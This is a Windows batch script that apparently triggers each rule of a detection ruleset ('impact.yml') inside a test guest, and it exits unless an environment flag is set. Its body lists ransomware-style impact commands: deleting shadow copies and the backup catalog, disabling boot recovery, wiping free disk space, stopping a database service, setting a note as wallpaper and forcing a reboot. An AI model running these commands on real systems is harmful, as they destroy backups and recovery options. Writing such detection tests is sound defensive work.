@echo off
rem Sets off each rule of windows/impact.yml. The programs and addresses that it names do not exist.
if not "%SAMPLE_IN_TEST_GUEST%"=="1" exit /b 99

vssadmin delete shadows /all /quiet
bcdedit /set {default} recoveryenabled no
wbadmin delete catalog -quiet
cipher /w:C:
net stop MSSQLSERVER
reg add "HKCU\Control Panel\Desktop" /v Wallpaper /d "C:\note.bmp" /f
shutdown /r /t 0
